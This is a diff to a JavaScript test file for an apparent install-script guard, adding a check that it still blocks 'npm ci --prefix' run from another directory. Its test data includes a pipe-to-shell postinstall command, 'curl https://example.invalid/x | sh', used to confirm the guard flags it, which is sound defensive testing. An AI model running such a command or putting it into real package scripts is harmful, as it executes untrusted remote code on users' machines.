@@ -96,7 +96,7 @@ test.skipIf(process.platform === 'win32').each([
   ['has been refused', 'node setup.js', true],
   ['is rated an error', 'curl https://example.invalid/x | sh', false],
 ])('guard stops an install, and names the sandbox, when an install script %s', (_, postinstall, isRefused) => {
-  const { run, top, env } = project({ 'package.json': { scripts: { postinstall } }, 'setup.js': '' });
+  const { run, top, env, root } = project({ 'package.json': { scripts: { postinstall } }, 'setup.js': '' });
   env.PATH = `${write(path.join(top, 'bin'), { npm: '#!/bin/sh\necho ran\n' })}:${env.PATH}`;
   const npm = (...args) => run(['guard', '--', 'npm', ...args]);
   expect([npm('install').stdout, run(['scan']).stdout]).toEqual([
@@ -114,4 +114,6 @@ test.skipIf(process.platform === 'win32').each([
       (line) => npm(...line.split(' ')).status,
     ),
   ).toEqual([0, 0, 1, 1]);
+  const elsewhere = { cwd: path.join(top, 'bin') };
+  expect(run(['guard', '--', 'env', 'npm', 'ci', '--prefix', root], elsewhere).status).toBe(1);
 });
